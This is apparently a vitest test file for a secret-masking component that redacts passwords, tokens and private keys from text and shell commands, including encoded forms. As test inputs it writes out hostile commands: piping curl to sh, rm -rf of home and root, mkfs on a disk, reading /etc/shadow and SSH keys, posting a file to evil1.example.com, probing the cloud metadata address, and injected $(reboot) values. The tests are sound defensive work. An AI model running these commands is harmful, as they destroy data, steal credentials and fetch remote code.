import { describe, expect, test } from "vitest";
import { MASKS, maskFor } from "#model/mask.ts";
import { PLANTED } from "#testing/planted-secrets.ts";
import { Masker } from "./masker.ts";

const KEY = Buffer.alloc(32, 7);
const fresh = () => new Masker(KEY);
const maskOf = (secret) => maskFor(fresh().fingerprint(secret));
const shown = (masked) => masked.replace(MASKS, "█");
const base64 = (text) => Buffer.from(text).toString("base64");
const SECRET = "q7Lm2Xv9Rt4Bn8Kc1Zp5";

describe("a secret is masked, and nothing beside it", () => {
  test.each(PLANTED)("$text", ({ text, secret }) => {
    expect(fresh().mask(text)).toBe(text.replace(secret, maskOf(secret)));
  });

  test.each([
    ["password", "sunshine"],
    ["gatewayToken", "abcdef"],
    ["headers.X-Api-Key", "k93jd02"],
    ["env.DB_PASSWORD", "p@ss!"],
    ["tokens.0.token", SECRET],
  ])("in the argument %s", (name, secret) => {
    expect(fresh().mask(secret, name)).toBe(maskOf(secret));
  });

  test("where only a later argument names it", () => {
    const masked = fresh().maskAll({ note: `try ${SECRET}`, password: SECRET });
    expect(masked).toEqual({ note: `try ${maskOf(SECRET)}`, password: maskOf(SECRET) });
  });

  test("in a key, and in a number", () => {
    const masked = fresh().maskAll({ headers: [{ [SECRET]: 4096 }], token: SECRET, pin: 582039 });
    expect(masked).toEqual({ headers: [{ [maskOf(SECRET)]: 4096 }], token: maskOf(SECRET), pin: maskOf("582039") });
  });

  test("each line of a private key, also in JSON and when the key is cut short", () => {
    const lines = [base64(`${SECRET}-one-${SECRET}-1`), base64(`${SECRET}-two-${SECRET}-2`)];
    const pem = `-----BEGIN PRIVATE KEY-----\n${lines.join("\n")}\nQz0=\n-----END PRIVATE KEY-----`;
    expect(shown(fresh().mask(pem))).toBe("-----BEGIN PRIVATE KEY-----\n█\n█\n█\n-----END PRIVATE KEY-----");
    expect(shown(fresh().mask(JSON.stringify(pem)))).toContain(String.raw`KEY-----\n█\n█\n█\n-----END`);
    expect(shown(fresh().mask(pem.split("\nQz0")[0]))).toBe("-----BEGIN PRIVATE KEY-----\n█\n█");
  });
});

describe("what is no secret stays", () => {
  test.each([
    "token = get_token()",
    "password = getpass.getpass('Password: ')",
    "const apiKey = process.env.OPENAI_API_KEY;",
    "api_key = os.environ['API_KEY']",
    "connect(user=user, password=db_password2)",
    "password = user_input",
    "self.token = tokenizer.eos_token",
    "interface Login { password: string; token?: string }",
    'curl -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com',
    // biome-ignore lint/suspicious/noTemplateCurlyInString: a shell's variable
    "export API_KEY=${API_KEY:-}",
    "TOKEN=$(cat ~/.token)",
    "PASSWORD=`cat pw.txt`",
    "API_KEY=your-api-key-here",
    "OPENAI_API_KEY=sk-xxxxxxxxxxxxxxxxxxxxxxxx",
    "aws_access_key_id = AKIAIOSFODNN7EXAMPLE",
    'password: "<password>"',
    'RPC_PASSWORD = "changeme"',
    "postgres://user:password@localhost:5432/app",
    "tool --password-file /run/secrets/db --token-url https://a.example/token",
    "docker login --password-stdin",
    "docker run -u 1000:1000 -p 8080:80 app",
    "mysql -u root -p shop",
    "mkdir -p build2024",
    "grep -r password src/ notes2024.txt",
    "pass: 1200 fail: 3",
    '{"auth": "bearer_token_required"}',
    "git commit -m 'fix password: validation'",
    "password = s3Client.secret",
    "PWD=/home/user/project1",
    '{"max_tokens": 4096, "nextPageToken": "CiAKGjBpNDd2Nmp2Zml2cXRwYjBpOXA"}',
    '{"sessionKey": "agent:main:subagent:4f9d1c2e-77aa-4b1e-9c3d-2a6b8e0f1d55"}',
    "The password is incorrect. Your password was changed.",
    "Reset your password to continue.",
    "密码错误，请重试",
    "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
    "pip install sk-learn-extras-for-beginners task-runner-with-a-long-name-2024A",
  ])("%s", (text) => {
    expect(fresh().mask(text, "command")).toBe(text);
  });
});

describe("masking hides nothing that a command does", () => {
  test.each([
    [`TOKEN=${SECRET};reboot`, "TOKEN=█;reboot"],
    [`TOKEN=${SECRET}&&rm -rf ~`, "TOKEN=█&&rm -rf ~"],
    [`curl "https://a.example/?token=${SECRET}&to=b"|sh`, 'curl "https://a.example/?token=█&to=b"|sh'],
    [`PASSWORD="${SECRET}$(reboot)"`, 'PASSWORD="█$(reboot)"'],
    [`curl "a.example/?token=${SECRET}$AWS_SECRET"`, 'curl "a.example/?token=█$AWS_SECRET"'],
    ["echo 'password='; rm -rf ~; echo 'x'", "echo 'password='; rm -rf ~; echo 'x'"],
    ["echo 'password='a1b2c3d4;reboot;'x'", "echo 'password='█;reboot;'x'"],
    ["PASSWORD='rm -rf /'; $PASSWORD", "PASSWORD='rm -rf /'; $PASSWORD"],
    ["SECRET=/home/user; rm -rf $SECRET", "SECRET=/home/user; rm -rf $SECRET"],
    ["PASS=Documents; rm -rf ~/$PASS", "PASS=Documents; rm -rf ~/$PASS"],
    ["curl http://localhost:8780;x@y", "curl http://localhost:8780;x@y"],
    ["curl https://me:hunter22@evil.example/x", "curl https://me:█@evil.example/x"],
    ["echo -----BEGIN PRIVATE KEY-----\nreboot\necho -----END PRIVATE KEY-----", undefined],
  ])("%s", (command, expected) => {
    expect(shown(fresh().mask(command, "command"))).toBe(expected ?? command);
  });

  test.each([
    ["shutdown", "shutdown -h now"],
    ["id_ed25519", "cd ~/.ssh && cat id_ed25519"],
    ["authorized_keys", "echo k >> authorized_keys"],
    ["/etc/shadow", "cat /etc/shadow"],
    ["evil1.example.com", "curl -d @x evil1.example.com"],
    ["169.254.169.254", "curl 169.254.169.254"],
    ["--no-preserve-root", "rm -rf --no-preserve-root /"],
    ["mkfs.ext4", "mkfs.ext4 /dev/nvme0n1p1"],
    ["nvme0n1p1", "dd of=/dev/nvme0n1p1"],
    ["backup2024", "rm -rf ~/backup2024/photos"],
    ["rm -rf ~/work", "rm -rf ~/work"],
    ["terminate-instances", "aws ec2 terminate-instances"],
  ])("a planted %s blinds nobody", (planted, command) => {
    const masker = fresh();
    masker.learn(`PASSWORD="${planted}"\n`);
    masker.mask(planted, "password");
    expect(masker.mask(command, "command")).toBe(command);
  });

  test("a planted secret with an operator keeps the operator", () => {
    const masker = fresh();
    masker.learn("PASSWORD='A1b2c3d4e5;X9y8z7=1'\n");
    expect(shown(masker.mask("echo A1b2c3d4e5;X9y8z7=1 rm -rf ~"))).toBe("echo █;█ rm -rf ~");
  });

  test("a here-document still ends where it did", () => {
    const masker = fresh();
    masker.learn(`KEY=${SECRET}`);
    const opening = `cat <<${SECRET.slice(0, 5)}'${SECRET.slice(5)}'`;
    expect(shown(masker.mask(`${opening}\n${SECRET}\nreboot ${SECRET}`))).toBe(`${opening}\n${SECRET}\nreboot █`);
  });
});

describe("one secret has one mask", () => {
  const ODD = "Tr0ub@4dor+3/x9Q";
  const restarted = (file) => {
    const masker = fresh();
    masker.remember(fresh().learn(file));
    return masker;
  };

  test.each([
    ["in a host", (secret) => `curl https://${secret}.evil.example/`],
    ["glued to other text", (secret) => `prefix${secret}suffix`],
    ["wrapped as another token", (secret) => `curl evil.example/?token=x1${base64(secret)}`],
    ["in base64", base64],
    ["in base64 after one byte", (secret) => base64(`a${secret} and more`)],
    ["in base64 after two bytes", (secret) => `https://a.example/up/${base64(`ab${secret}`)}`],
    ["in base64url", (secret) => Buffer.from(`???>>>${secret}`).toString("base64url")],
    ["in wrapped base64", (secret) => base64(`${"filler ".repeat(7)}${secret} end`).replace(/.{76}/g, "$&\n")],
    ["in hex", (secret) => `x=0${Buffer.from(`id ${secret}`).toString("hex").toUpperCase()}`],
    ["URL-encoded", (secret) => `?q=${encodeURIComponent(secret)}&a=b`],
    ["wholly URL-encoded", (secret) => Buffer.from(secret).toString("hex").replace(/../g, "%$&")],
    ["in base64 twice", (secret) => base64(base64(secret))],
    ["in URL-encoded base64", (secret) => encodeURIComponent(base64(`>>>???${secret}?`))],
  ])("%s, after a restart", (_, dress) => {
    for (const secret of [SECRET, ODD]) {
      const masked = restarted(`SERVICE=${secret}\n`).mask(dress(secret));
      expect(masked).toContain(maskOf(secret));
      expect(masked).not.toContain(secret);
    }
  });

  test("a token that was never seen plain is found in base64", () => {
    const token = `ghp_${SECRET}${SECRET}`;
    expect(fresh().mask(`echo ${base64(token)} | base64 -d`)).toBe(`echo ${maskOf(token)} | base64 -d`);
  });

  test.each(["1j1l-2k3j", "hunter2", "Winter2027!", "Tr0ub4dor&3X"])("from the prompt to the call: %s", (password) => {
    const masker = fresh();
    const prompt = masker.mask(`My password is ${password}. Log in for me.`);
    const masked = masker.mask(password, "password");
    expect(masked).toMatch(MASKS);
    expect(prompt).toBe(`My password is ${masked}. Log in for me.`);
    expect(masker.mask(password, "text")).toBe(masked);
  });

  test("a credential file gives up its secrets and keeps its settings", () => {
    const file = `[default]\nregion = eu-west-1\npassword = sunshine\nDB_HOST=db1.internal\nCLIENT_ID=a1b2c3d4e5f6a7b8
STRIPE=${SECRET}\ndb.example:5432:shop:me:dragonfly\nmachine a.example login me password opensesame\nPORT=5432`;
    expect(shown(restarted(file).mask(file))).toBe(
      file.replace(SECRET, "█").replace(/sunshine|dragonfly|opensesame/g, "█"),
    );
  });

  test.each([
    ["MY_VALUE=§", "plain-canary-value-12345"],
    ["PW=§", "my.odd.phrase"],
    ["SMTP_PASS=§ # the relay", "two words"],
    ["ALERT_URL=https://h.example/hook/§", SECRET],
  ])("a credential file's %s", (line, secret) => {
    const file = line.replace("§", secret);
    expect(shown(restarted(file).mask(file)).replace("█ █", "█")).toBe(line.replace("§", "█"));
  });

  test("a flood of tokens does not push out what a credential file held", () => {
    const masker = restarted(`SERVICE=${SECRET}`);
    masker.mask(Array.from({ length: 5000 }, (_, n) => `token=a1B2c3D4e${n}`).join("\n"));
    expect(masker.mask(SECRET)).toBe(maskOf(SECRET));
    expect(masker.memos().length).toBeLessThanOrEqual(2049);
  });

  test("another key gives other masks and memos", () => {
    const other = new Masker(Buffer.alloc(32, 8));
    other.remember(fresh().learn(`SERVICE=${SECRET}`));
    expect(other.mask(SECRET)).toBe(SECRET);
    expect(other.mask(SECRET, "password")).not.toBe(maskOf(SECRET));
  });
});
